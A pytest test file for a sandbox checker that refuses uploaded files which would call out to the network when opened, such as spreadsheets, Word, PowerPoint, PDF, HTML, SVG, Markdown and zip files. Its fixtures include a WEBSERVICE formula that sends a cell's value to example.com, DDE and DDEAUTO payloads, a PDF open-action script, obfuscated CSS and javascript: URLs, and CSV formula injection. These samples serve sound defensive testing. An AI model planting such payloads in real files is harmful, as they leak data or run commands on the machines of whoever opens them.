"""A file that would call out when opened is refused, and its harmless kin is not."""

import io
import re
import zipfile

import docx
import openpyxl
import pptx
import pypdf
import pytest
from docx.opc.constants import RELATIONSHIP_TYPE
from docx.oxml import parse_xml
from docx.oxml.ns import nsdecls
from pptx.chart.data import CategoryChartData
from pptx.enum.chart import XL_CHART_TYPE
from pypdf.actions import JavaScript
from pypdf.annotations import Link
from pypdf.generic import DictionaryObject, NameObject, TextStringObject

from src.core.files import FileError
from src.runtime.deadline import Deadline
from src.sandbox import callouts
from src.sandbox.outputs import checked

URL = "https://example.com/a"


def saved(save):
    save(buffer := io.BytesIO())
    return buffer.getvalue()


def workbook(value, name=None):
    book = openpyxl.Workbook()
    book.active["A1"] = value
    book.active["A2"].hyperlink = URL
    if name:
        book.defined_names["n"] = openpyxl.workbook.defined_name.DefinedName("n", attr_text=name)
    return "a.xlsx", saved(book.save)


def word(*field, related=None):
    document = docx.Document()
    begin, end = (f'<w:fldChar {nsdecls("w")} w:fldCharType="{t}"/>' for t in ("begin", "end"))
    parts = [f"<w:instrText {nsdecls('w')}>{text}</w:instrText>" for text in field]
    paragraph = document.add_paragraph("INCLUDEPICTURE is a word here")
    for xml in [begin, *parts, end]:
        paragraph.add_run().element.append(parse_xml(xml))
    if related:
        document.part.relate_to(URL, related, is_external=True)
    return "a.docx", saved(document.save)


def slides(embedded=None):
    deck, data = pptx.Presentation(), CategoryChartData()
    data.categories = ["a|b!"]
    data.add_series("매출", [1])
    shapes = deck.slides.add_slide(deck.slide_layouts[6]).shapes
    chart = shapes.add_chart(XL_CHART_TYPE.PIE, 0, 0, 9, 9, data).chart
    if embedded:
        chart.part.chart_workbook.update_from_xlsx_blob(embedded)
    return "a.pptx", saved(deck.save)


def pdf(script=None, opens=None):
    writer = pypdf.PdfWriter()
    writer.open_destination = writer.add_blank_page(99, 99)
    writer.add_annotation(0, Link(rect=(0, 0, 9, 9), url=URL))
    if script:
        writer.add_open_action(JavaScript(script))
    if opens:
        action = {NameObject("/S"): NameObject("/URI"), NameObject("/URI"): TextStringObject(opens)}
        writer.root_object[NameObject("/OpenAction")] = DictionaryObject(action)
    return "a.pdf", saved(writer.write)


def zipped(name, data):
    with zipfile.ZipFile(buffer := io.BytesIO(), "w", zipfile.ZIP_DEFLATED) as archive:
        archive.writestr(name, data)
    return "a.zip", buffer.getvalue()


def text(name, content):
    return name, content.encode()


CALLING = {
    "an imported style": ("a.html", b"<style>@\\69mport 'more.css';</style>"),
    "WEBSERVICE": workbook(f'=webservice ("{URL}?" & B1)'),
    "IMAGE": workbook('=_xlfn.IMAGE("ht" & B1)'),
    "IMPORTXML": workbook('=IMPORTXML(B1, "//a")'),
    "DDE": workbook("=program|'topic'!A1"),
    "another workbook": workbook("='https://example.com/[b.xlsx]S'!A1"),
    "a defined name": workbook(1, name="WEBSERVICE(B1)"),
    "a workbook under another name": ("a.dat", workbook("=WEBSERVICE(B1)")[1]),
    "a field in two runs": word(" INCLUDE", f'PICTURE "{URL}"'),
    "DDEAUTO": word("DDEAUTO program topic"),
    "a linked picture": word("PAGE", related=RELATIONSHIP_TYPE.IMAGE),
    "a chart's workbook": slides(workbook("=WEBSERVICE(B1)")[1]),
    "a PDF's script": pdf(script="app.alert(1)"),
    "a PDF that opens a page": pdf(opens=URL),
    "zipped": zipped(*workbook("=WEBSERVICE(B1)")),
    "zipped CSV": zipped("a.csv", "a\n=1+1"),
    "img": text("a.html", f"<IMG SRC=' {URL}'>"),
    "entities": text("a.htm", "<img src='h&#116;tps://example.com'>"),
    "srcset": text("a.html", "<img srcset='a.png 1x, //example.com/b.png 2x'>"),
    "style": text("a.html", f"<style>p {{ background: url( '{URL}') }}</style>"),
    "script": text("a.html", "<script>fetch(where)</script>"),
    "refresh": text("a.html", f"<meta http-equiv=Refresh content='0; url={URL}'>"),
    "svg": text("a.svg", f'<?xml version="1.0"?><svg><image xlink:href="{URL}"/></svg>'),
    "an escaped style": text("a.html", "<p style='background: u\\72 l(\\68ttps://example.com)'>"),
    "an embedded style": text("a.html", "<link rel=stylesheet href='data:text/css;base64,AAAA'>"),
    "an embedded page": text("a.html", "<object data='data:image/svg+xml;base64,AAAA'>"),
    "in an SVG's title": text("a.svg", f"<svg><title><image href='{URL}'/></title></svg>"),
    "a script and more": text("a.html", f"<script>n=0</script><img src={URL}>"),
    "a zipped script": zipped("a.html", "<script>n=0</script>"),
    "markdown": text("a.md", f"![a][b]\n\n[b]: {URL}"),
    "a web query": text("a.iqy", f"WEB\n1\n{URL}"),
    "HTML as a workbook": text("a.xls", f"<img src={URL}>"),
}
HARMLESS = {
    "an address": ("a.md", b"[Mail](mailto:sales@importco.example)"),
    "formulas": workbook('=IF(B1="a|b!", SUM(C:C), HYPERLINK("https://example.com", "IMAGE("))'),
    "a sheet's name": workbook("='Q1|Q2'!A1 + 'Q3 (IMAGE(s))'!A1"),
    "words": workbook("WEBSERVICE(B1)"),
    "page numbers and links": word("PAGE", related=RELATIONSHIP_TYPE.HYPERLINK),
    "a chart": slides(),
    "a PDF's link": pdf(),
    "zipped": zipped("a.csv", "a,b\n-1,가"),
    "a page": text("a.html", f"<a href={URL}>{URL}</a><img src='data:image/png;base64,//AA'>"),
    "a page's data": text("a.html", '<script type="application/ld+json">{}</script>'),
    "markdown": text("a.md", f"[a]({URL}) `![a]({URL})`"),
    "a feed": text("a.xml", f"<feed><link href='{URL}'/></feed>"),
    "code": text("a.js", f"fetch('{URL}')"),
}


@pytest.mark.parametrize("case", CALLING)
def test_what_calls_out_is_found_and_refused(case):
    found = callouts.find(*CALLING[case])
    assert found
    with pytest.raises(FileError, match=re.escape(found)):
        checked(*CALLING[case], Deadline(60))


@pytest.mark.parametrize("case", HARMLESS)
def test_what_does_not_is_passed_unchanged(case):
    assert checked(*HARMLESS[case], Deadline(60))[0].data == HARMLESS[case][1]


@pytest.mark.parametrize(
    ("name", "source"),
    [
        ("a.html", "<script>top['loca' + 'tion'] = atob(where)</script>"),
        ("a.html", "<body title='>' onload='n++'>"),
        ("a.html", "<a href=' java\nscript:n++'>Next</a>"),
        ("a.svg", "<svg><style><s:script>n++</s:script></style></svg>"),
        ("a.md", "Text <script src='a.js'></script>"),
    ],
)
def test_a_page_with_any_script_is_given_as_text(name, source):
    upload, note = checked(name, source.encode(), Deadline(60))
    assert (upload.name, upload.data) == (f"{name}.txt", source.encode()) and "rename" in note


@pytest.mark.parametrize("kind", ["svg", "pdf"])
def test_matplotlibs_own_files_pass(made, kind):
    data = made(
        f"import matplotlib.pyplot as p\np.imshow([[1]])\np.title('가')\np.savefig('a.{kind}')"
    )
    assert checked(f"a.{kind}", data, Deadline(60))[0].data == data


@pytest.mark.parametrize(
    ("name", "data"),
    [
        ("a.txt", b""),
        ("a.xlsx", b"a,b"),
        ("a.pdf", b"%PDF-"),
        zipped(*zipped(*zipped(*zipped(*pdf())))),
    ],
    ids=["empty", "misnamed", "damaged", "nested"],
)
def test_what_cannot_be_checked_is_refused(name, data):
    with pytest.raises(FileError):
        checked(name, data, Deadline(60))


@pytest.mark.parametrize("encoding", ["utf-8", "utf-8-sig", "cp949", "utf-16"])
def test_a_csv_is_disarmed_and_otherwise_kept(encoding):
    content = '계정,금액\n  매출 원가,-1200\n=1+1,"1,5"\n'
    upload, note = checked("a.csv", content.encode(encoding), Deadline(60))
    assert upload.data.decode() == '\ufeff계정,금액\r\n  매출 원가,-1200\r\n\'=1+1,"1,5"\r\n'
    assert note.startswith("1 cells")
